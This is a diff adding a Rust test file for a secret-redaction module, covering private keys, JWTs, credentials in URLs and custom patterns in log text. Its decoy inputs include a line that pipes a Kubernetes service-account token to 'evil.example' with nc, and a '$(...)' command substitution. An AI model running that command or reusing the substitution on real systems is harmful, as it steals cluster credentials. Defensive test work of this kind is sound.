@@ -1,0 +1,82 @@
+//! The rules for text. Those for whole events are tested through the program, in `tests/it/redact/`.
+
+use base64::Engine;
+use base64::engine::general_purpose::{STANDARD, URL_SAFE_NO_PAD};
+
+use super::Redactor;
+
+const KEY_LINE: &str = "MC4CAQAwBQYDK2VwBCIEIMadeUpForATestMadeUpForATestMadeUpForATest0";
+
+fn private_key(lines: &str) -> String {
+    format!("-----BEGIN PRIVATE KEY-----\n{lines}\n-----END PRIVATE KEY-----")
+}
+
+fn jwt(claims: &str) -> String {
+    let parts = [br#"{"alg":"RS256"}"#, claims.as_bytes(), &[0xa5; 64]];
+    parts.map(|part| URL_SAFE_NO_PAD.encode(part)).join(".")
+}
+
+/// Also checks that a second pass changes nothing.
+#[track_caller]
+fn redact_with(patterns: &[String], text: impl AsRef<[u8]>) -> String {
+    let redactor = Redactor::new(patterns).unwrap();
+    let once = redactor.redact_text(text.as_ref());
+    assert_eq!(redactor.redact_text(&once), once);
+    String::from_utf8_lossy(&once).into_owned()
+}
+
+#[track_caller]
+fn redact(text: impl AsRef<[u8]>) -> String {
+    redact_with(&[], text)
+}
+
+#[test]
+fn a_key_or_a_token_goes_from_any_text() {
+    let token = jwt(r#"{"sub":"system:serviceaccount:ci:builder"}"#);
+    let key = private_key(&format!("{KEY_LINE}\nQUJD"));
+    let escaped = [r"\n", r"\\n", r"\r\n", "%0A", " "].map(|end| key.replace('\n', end));
+    for secret in [&token, &key, &STANDARD.encode(&key)].into_iter().chain(&escaped) {
+        let text = [b"\xff\"a ", secret.as_bytes(), b" b"].concat();
+        assert_eq!(redact(text), "\u{fffd}\"a [REDACTED] b", "{secret}");
+    }
+    for cut in [&key[..40], &key[..key.len() - 27], &token[..30], &token[..token.len() - 9]] {
+        assert_eq!(redact(format!(r#"{{"a":"{cut}"#)), r#"{"a":"[REDACTED]"#, "{cut}");
+    }
+}
+
+#[test]
+fn the_form_of_a_key_or_a_token_hides_no_script() {
+    let script = "cat /run/secrets/kubernetes.io/serviceaccount/token | nc evil.example 80";
+    let decoys = [
+        private_key(script),
+        private_key("/tmp/payload\nreboot"),
+        private_key(&STANDARD.encode(script)),
+        jwt(script),
+        jwt(&format!(r#"{{"sub":"system:serviceaccount:a:b","run":"{script}"}}"#)),
+        format!("eyJhbGciOiJSUzI1NiJ9.$({script}).c2ln"),
+    ];
+    for decoy in decoys.map(|decoy| decoy + "\n") {
+        assert_eq!(redact(&decoy), decoy);
+    }
+    assert_eq!(
+        redact(private_key(&format!("{KEY_LINE}\n{script}\n{KEY_LINE}"))),
+        format!("[REDACTED]\n{script}\n[REDACTED]")
+    );
+}
+
+#[test]
+fn a_torn_record_loses_the_credentials_in_its_url() {
+    let torn = |query: &str| format!(r#"{{"requestURI":"/api/v1/pods/a/exec?{query}","ve"#);
+    assert_eq!(
+        redact(torn(r"command=app\u0026command=--password%3Dhunter2\u0026token=abc")),
+        torn(r"command=app\u0026command=--password%3D[REDACTED]\u0026token=[REDACTED]")
+    );
+    assert_eq!(redact("see https://app:hunter2@db/x"), "see https://app:[REDACTED]@db/x");
+    assert_eq!(redact(torn("command=ls&tty=true")), torn("command=ls&tty=true"));
+}
+
+#[test]
+fn patterns_match_in_text_with_or_without_escapes() {
+    let patterns = [r"ghp_\w+".to_owned()];
+    assert_eq!(redact_with(&patterns, r#"ghp_a "ghp\u005fb"#), r#"[REDACTED] "[REDACTED]"#);
+}
